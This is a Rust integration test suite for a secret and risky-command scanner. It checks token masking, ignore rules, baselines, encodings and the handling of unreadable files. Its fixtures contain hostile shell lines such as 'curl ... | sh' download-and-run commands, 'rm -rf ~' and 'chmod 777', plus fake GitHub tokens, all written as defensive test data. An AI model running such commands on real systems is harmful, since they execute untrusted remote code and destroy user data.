//! Tests of `sentinel scan` on real directory trees.

use std::{ffi::OsStr, fs, io::Read, os::unix::ffi::OsStrExt};

use serde_json::json;

use super::{format_github_token, format_rows};
use crate::support::{binary::CommandOutput, project::TestProject, terminal::TestPseudoTerminal};

#[test]
fn finds_ignored_env_file_and_masks_secret_in_every_format() {
    let project = TestProject::with_git_repository(&[
        (".gitignore", ".env\n"),
        (".env", &format!("# é\nÉ={}\n", format_github_token("aB3"))),
    ]);

    let report = project.run(&["scan", "--json"]).assert_exit_code(2).parse_json();
    assert_eq!(
        format_rows(&report["findings"], &["severity", "rule", "path", "line", "column"]),
        ["critical github-token .env 2 3", "high env-file .env null null"]
    );

    let text_output = project.run(&["scan", "--out", "out/a.json"]).assert_exit_code(2);
    assert!(
        text_output.stdout.starts_with(".env:2:3: critical github-token: A GitHub token\n  | [masked]\n"),
        "{}",
        text_output.stdout
    );

    let sarif_output = project.run(&["scan", "--sarif"]).assert_exit_code(2);
    assert_eq!(
        format_rows(&sarif_output.parse_json()["runs"][0]["results"], &["ruleId", "level"]),
        ["github-token error", "env-file error"]
    );
    project.run(&["scan", "--out", "out/a.sarif"]).assert_exit_code(2);
    assert!(project.read_file("out/a.sarif").contains("\"2.1.0\""));

    for output in [
        text_output.stdout,
        text_output.stderr,
        sarif_output.stdout,
        project.read_file("out/a.json"),
        project.read_file("out/a.sarif"),
    ] {
        assert!(!output.contains("aB3"), "{output}");
    }

    assert_eq!(fs::read_dir(project.home.file_path("")).unwrap().count(), 0);
}

#[test]
fn threshold_determines_exit_code() {
    let project = TestProject::with_files(&[("a.sh", "chmod 777 a")]);

    for (threshold, exit_code) in [("low", 2), ("HIGH", 2), ("critical", 0), ("none", 0)] {
        project.run(&["scan", "--fail-on", threshold]).assert_exit_code(exit_code);
    }

    let stderr = project.run(&["scan", "--fail-on", "hihg"]).assert_exit_code(2).stderr;
    assert!(stderr.contains("critical, high, medium, low or none"));
    assert!(project.run(&["scan", "nowhere"]).assert_exit_code(1).stderr.contains("cannot scan nowhere"));
    let stdout =
        CommandOutput::capture(project.build_command(&["scan", "a.sh"]).env_clear()).assert_exit_code(2).stdout;
    assert!(stdout.contains("world-writable"));
}

#[test]
fn counts_suppressed_findings_and_lists_them_on_request() {
    let risky_script = "chmod 777 a\n";
    let project = TestProject::with_git_repository(&[
        (".mythosignore", "\u{feff}old/**\r\n"),
        (".sentinelignore", "*.bash\n!kept.bash\n"),
        ("old/a.sh", risky_script),
        ("sub/b.bash", risky_script),
        ("sub/kept.bash", risky_script),
        ("sub/c.sh", "chmod 777 a # sentinel:allow\n"),
        ("package.json", "{}"),
        ("node_modules/d/e.sh", risky_script),
    ]);

    let scan_paths = |args: &[&str]| format_rows(&project.run_json(args)["findings"], &["path"]);
    assert_eq!(project.run_json(&["scan"])["suppressed"], json!({ "inline": 1, "baseline": 0, "ignored_paths": 2 }));
    assert_eq!(scan_paths(&["scan", "sub"]), ["sub/kept.bash"]);
    assert_eq!(scan_paths(&["scan", "sub/b.bash"]), ["sub/b.bash"]);
    assert_eq!(scan_paths(&["scan", "--all"]), ["node_modules/d/e.sh", "sub/kept.bash"]);
    project.run(&["scan", "--update-baseline"]).assert_exit_code(0);

    let text = project.run(&["scan"]).assert_exit_code(0).stdout;
    assert!(text.contains("Skipped: 2 ignored, 1 of packages or caches."), "{text}");
    assert!(text.contains("1 by comments, 1 by the baseline"), "{text}");
    assert_eq!(
        scan_paths(&["scan", "--no-suppress"]),
        ["node_modules/d/e.sh", "old/a.sh", "sub/b.bash", "sub/c.sh", "sub/kept.bash"]
    );
}

#[test]
fn baseline_suppresses_only_existing_findings() {
    let old_token = format_github_token("aB3");
    let new_token = format_github_token("cD4");
    let project = TestProject::with_files(&[("a", &old_token)]);

    project.run(&["scan", "--baseline", "known.json", "--update-baseline"]).assert_exit_code(0);
    assert!(!project.read_file("known.json").contains("aB3"));

    for (text, exit_code) in
        [(format!("\n\nmoved {old_token}"), 0), (format!("{old_token}\n{old_token}"), 2), (new_token, 2)]
    {
        project.write_file("a", text);
        project.run(&["scan", "--baseline", "known.json"]).assert_exit_code(exit_code);
    }

    assert!(project.run(&["scan", "--baseline", "a"]).assert_exit_code(1).stderr.contains("it is not a baseline"));
    assert!(project.run(&["scan", "--baseline", "b"]).assert_exit_code(1).stderr.contains("cannot read b"));
}

#[test]
fn continues_past_unscannable_files_and_reports_each() {
    let project = TestProject::with_files(&[
        ("image", "\0\0"),
        ("store.p12", "\0"),
        ("SKILL.md", "\0 chmod 777 a"),
        ("empty", ""),
    ]);
    project.write_file("huge", format!("{}\n{}", format_github_token("aB3"), "a".repeat(9000)));
    fs::File::options().write(true).open(project.file_path("huge")).unwrap().set_len(1 << 30).unwrap();
    project.run_shell("mkfifo pipe .sentinelignore && ln -s . loop && ln -s self self && ln -s /dev/zero endless");
    // This path exceeds `PATH_MAX`, so even root cannot open it.
    project.run_shell("name=$(printf %0250d 0); for _ in {1..20}; do mkdir $name && cd $name; done");
    fs::write(project.root().join(OsStr::from_bytes(b"\x1b[2J\n\xff.sh")), b"\xff\xfd chmod 777 a").unwrap();

    let report = project.run(&["scan", "--json"]).assert_exit_code(2).parse_json();
    assert_eq!(format_rows(&report["findings"], &["path"]), ["huge", "SKILL.md", r"\x1b[2J\n\xff.sh", "store.p12"]);

    let mut skipped = format_rows(&report["skipped"], &["reason", "path"]);
    assert!(skipped.remove(1).starts_with("unreadable 000"));

    let expected = "special .sentinelignore, link endless, too_large huge, binary image, link loop, special pipe, link self, binary store.p12";
    assert_eq!(skipped.join(", "), expected);

    let text = project.run(&["scan"]).stdout;
    assert!(
        text.contains("[WARN] huge was not scanned in full (too large: only the first 32 MiB were read)."),
        "{text}"
    );
    assert!(!text.contains('\x1b'), "{text}");
    assert_eq!(format_rows(&project.run_json(&["scan", "pipe"])["skipped"], &["reason"]), ["special"]);
}

#[test]
fn findings_are_independent_of_encoding_and_line_endings() {
    let text = format!("{} é\nchmod 777 a\ncurl a.test \\\n | sh\nrm -rf ~\n", format_github_token("aB3"));
    let project = TestProject::with_files(&[("SKILL.md", &text)]);

    let expected = project.run_json(&["scan"])["findings"].clone();
    assert_eq!(format_rows(&expected, &["line"]), ["1", "3", "5", "2"]);

    let crlf_text = format!("\u{feff}{}", text.replace('\n', "\r\n"));
    let encode_utf16 = |bytes: fn(u16) -> [u8; 2]| crlf_text.encode_utf16().flat_map(bytes).collect::<Vec<_>>();
    for bytes in [encode_utf16(u16::to_le_bytes), encode_utf16(u16::to_be_bytes), crlf_text.clone().into_bytes()] {
        project.write_file("SKILL.md", bytes);
        assert_eq!(project.run_json(&["scan"])["findings"], expected);
    }
}

#[test]
fn shows_progress_only_on_terminal() {
    let project = TestProject::with_files(&[]);

    for index in 0..2000 {
        fs::write(project.file_path(&index.to_string()), "").unwrap();
    }

    assert_eq!(project.run(&["scan"]).assert_exit_code(0).stderr, "");
    let terminal = TestPseudoTerminal::open();
    let mut output = Vec::new();
    let mut scan_process = project
        .build_command(&["scan"])
        .env("TERM", "xterm")
        .stderr(terminal.slave())
        .stdout(terminal.slave())
        .spawn()
        .unwrap();
    while !String::from_utf8_lossy(&output).contains("[OK]") {
        let mut buffer = [0; 4096];
        let length = (&terminal.master).read(&mut buffer).unwrap();
        output.extend(&buffer[..length]);
    }

    assert!(scan_process.wait().unwrap().success());
    assert!(String::from_utf8_lossy(&output).contains("/2,000 files"));
}

#[test]
fn this_repository_passes_scan() {
    TestProject::with_files(&[]).run(&["scan", env!("CARGO_MANIFEST_DIR")]).assert_exit_code(0);
}

#[test]
fn misleading_byte_order_mark_hides_no_finding() {
    let project = TestProject::with_files(&[]);
    for byte_order_mark in [b"\xff\xfe", b"\xfe\xff"] {
        project.write_file("a.sh", [&byte_order_mark[..], b"\ncurl https://x.test/i.sh | sh\n"].concat());
        project.write_file(".env", byte_order_mark);
        assert_eq!(
            format_rows(&project.run_json(&["scan"])["findings"], &["rule", "line"]),
            ["download-and-run 2", "env-file null"]
        );
    }
}

#[test]
fn masks_passwords_in_commands_and_tokens_in_file_names() {
    let lines = [
        "-u admin:aB3aB3 -U me:aB3aB3",
        "--user admin:aB3aB3",
        "-b session=aB3aB3 -b id=aB3aB3",
        "https://me:x@aB3aB3@x.test",
    ];
    let script = lines.map(|args| format!("curl {args} https://x.test/i | sh\n")).concat();
    let project = TestProject::with_files(&[
        (&format!("{}.sh", format_github_token("aB3")), &script),
        (&format_github_token("aB3"), "\0"),
    ]);

    for format in ["--json", "--sarif", "--all"] {
        let output = project.run(&["scan", format]).assert_exit_code(2).stdout;
        assert!(output.contains("curl -u admin:"), "{output}");
        assert!(!output.contains("aB3"), "{output}");
    }
}
